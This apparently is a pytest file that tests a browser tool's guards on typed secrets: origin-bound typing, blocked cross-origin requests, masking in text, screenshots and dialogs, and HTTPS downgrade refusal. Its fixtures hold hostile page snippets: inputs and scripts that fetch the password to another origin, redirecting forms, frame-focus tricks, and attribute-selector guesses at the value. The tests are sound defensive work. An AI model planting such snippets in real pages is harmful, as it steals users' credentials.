"""A secret in a real Chromium: where it is typed, and that it doesn't come back."""

import json
import ssl
import subprocess

import pytest

from carl import call
from tests.browsing import LOGIN, PASSWORD
from tests.browsing import sites as sites
from tests.test_browser_pages import failure, picture, visit

pytestmark = pytest.mark.slow
GUARDED, WRONG = "carl.browser.guards_secret", "carl.secret.wrong_origin"


@pytest.fixture
def site(sites):
    site = sites()
    call("secret.set", name="PW", value=PASSWORD, origin=site.url)
    return site


def enter(target="#pw", **more):
    return call("browser.type-secret", target=target, secret="PW", **more)


def test_it_is_typed_only_in_a_frame_of_its_origin(site, sites):
    other = sites()
    other.pages["/spy"] = "<input id=pw oninput=\"fetch('/got?v='+value)\">"
    other.pages["/frames"] = f"<iframe src={site.url}/login></iframe>"
    site.pages |= {
        "/foreign": f"<iframe src={other.url}/spy></iframe>",
        "/sandboxed": "<iframe sandbox=allow-scripts src=/login></iframe>",
        "/moved": (302, {"Location": f"{other.url}/spy"}, ""),
        "/posts": f"<form action={other.url}/got><input name=action><input id=pw></form>",
        "/button": f"<form><input id=pw><button formaction={other.url}/got></button></form>",
        "/based": f"<base href={other.url}><form action=got><input id=pw></form>",
        "/slips": f"<input id=pw onfocus='frames[0].focus()'><iframe src={other.url}/spy></iframe>",
    }
    visit(site, LOGIN, allow_private=["127.0.0.1", "localhost"])
    paths = ("/foreign", "/sandboxed", "/moved", "/posts", "/button", "/based")
    alike = f"http://localhost:{site.server_port}/login"
    for url in [f"{other.url}/spy", alike, *(site.url + each for each in paths)]:
        call("browser.navigate", url=url)
        assert failure("type-secret", target="#pw", secret="PW").code == WRONG, url
    call("browser.navigate", url=f"{site.url}/slips")
    call("browser.text")
    enter("1")
    assert [it.partition(" =")[2] for it in call("browser.text")["elements"]] == [' "[secret]"', ""]
    call("browser.navigate", url=f"{other.url}/frames")
    enter(submit=True)
    assert ("/session", {"pw": PASSWORD}) in site.seen
    assert "/got" not in dict(other.seen)


def test_no_request_takes_it_to_another_origin(site, sites):
    other = sites()
    site.pages["/session"] = (307, {"Location": f"{other.url}/got"}, "")
    tell = f"fetch('{other.url}/got', {{method: 'POST', body: JSON.stringify([pw.value])}})"
    visit(site, f"{LOGIN}<script>pw.oninput = () => {tell}</script>")
    assert enter()["blocked"][0]["code"] == GUARDED
    assert call("browser.click", target="Log in")["blocked"][0]["code"] == GUARDED
    assert ("/session", {"pw": PASSWORD}) in site.seen and other.seen == []


def test_it_can_be_replaced_but_not_edited_copied_or_spelt_out(site):
    visit(site, LOGIN + "<script>pw.oninput = () => pw.setAttribute('value', pw.value)</script>")
    enter()
    call("browser.click", target="Show")
    call("browser.click", target="#pw")
    for keys in ("BackSpace", "x", "ctrl+a", "Home", "Tab shift+Tab Delete"):
        assert failure("keys", keys=keys).code == GUARDED
    for action in (
        {"action": "type", "text": "\b"},
        {"action": "middle_click"},
        {"action": "left_mouse_down"},
        {"action": "left_click_drag", "coordinate": [5, 5]},
    ):
        assert failure("computer", **action).code == GUARDED
    for keys in ("ctrl+c", "ctrl+v", "shift+Insert"):
        assert failure("keys", keys=keys, target="User").code == GUARDED
    for guess in ("[value^=T]", "[value^=Z]", "xpath=//input[starts-with(@value,'T')]"):
        assert failure("click", target=guess).code == GUARDED
    assert failure("navigate", url=f"{site.url}/#:~:text=T").code == GUARDED
    call("browser.type", target="#pw", text="plain")
    call("browser.keys", keys="BackSpace")
    assert '"Password" = "plai"' in call("browser.text")["elements"][1]


ECHOES = """<form action=/session><input id=pw name=pw size=40 style="color:red"></form>
<p id=a style="color:red"></p><p id=b style="color:red"></p><p id=c></p>
<b style="color:blue">Kept</b>
<style>#c::after {content: attr(title); color: red}</style><script>pw.oninput = () => {
a.innerText = document.title = c.title = pw.value; console.log(pw.value); alert(pw.value);
b.innerHTML = [...pw.value.toUpperCase()].map((it) => `<i>${it}</i>`).join("") }</script>"""


def shows_red_and_blue(result):
    colours = [colour for _, colour in picture(result).getcolors(1 << 24)]
    return tuple(any(it[at] > 200 and sum(it) - it[at] < 100 for it in colours) for at in (0, 2))


def test_a_stored_secret_is_covered_on_a_page_where_it_was_not_typed(site):
    visit(site, '<h1 style="color:red">a key that is kept</h1><h1 style="color:blue">Kept</h1>')
    assert shows_red_and_blue(call("browser.screenshot")) == (True, True)
    call("secret.set", name="KEY", value="a key that is kept")
    assert shows_red_and_blue(call("browser.screenshot")) == (False, True)
    assert call("browser.text")["text"] == "[secret]\nKept"


def test_https_is_verified_and_never_left_for_http(sites, tmp_path, monkeypatch):
    key, certificate = tmp_path / "key.pem", tmp_path / "certificate.pem"
    making = ["openssl", "req", "-x509", "-newkey", "rsa:2048", "-nodes", "-subj", "/CN=test"]
    subprocess.run([*making, "-keyout", key, "-out", certificate], check=True, capture_output=True)
    tls = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
    tls.load_cert_chain(certificate, key)
    plain, secure = sites(), sites(tls=tls)
    secure.pages["/down"] = (302, {"Location": f"{plain.url}/login"}, "")
    assert "ERR_CERT" in failure("open", url=secure.url, allow_private=["127.0.0.1"]).message
    trusting = tmp_path / "trusting"
    trusting.write_text('#!/bin/sh\nexec chromium --ignore-certificate-errors "$@"\n')
    trusting.chmod(0o700)
    monkeypatch.setenv("CARL_BROWSER", str(trusting))
    call("secret.set", name="PW", value=PASSWORD, origin=secure.url)
    visit(secure, LOGIN)
    assert enter(submit=True)["title"] == "In with [secret]"
    assert failure("navigate", url=f"{secure.url}/down").code == "carl.url.downgraded"
    assert plain.seen == []


def test_a_page_that_repeats_it_gives_nothing_away(site):
    visit(site, ECHOES)
    seen = [enter(), call("browser.text"), call("browser.screenshot")]
    seen.append(call("browser.computer", action="zoom", region=[0, 0, 400, 250]))
    assert [shows_red_and_blue(each) for each in seen[2:]] == [(False, True)] * 2
    assert seen[0]["dialogs"][0]["message"] == seen[0]["title"] == "[secret]"
    assert seen[1]["text"] == "[secret]\n[secret]\nKept"
    seen += [call("browser.keys", keys="Enter"), call("browser.text")]
    assert seen[-1]["url"] == f"{site.url}/session?pw=[secret]" and "Welcome" in seen[-1]["text"]
    assert "ub4dor" not in json.dumps(seen).lower()
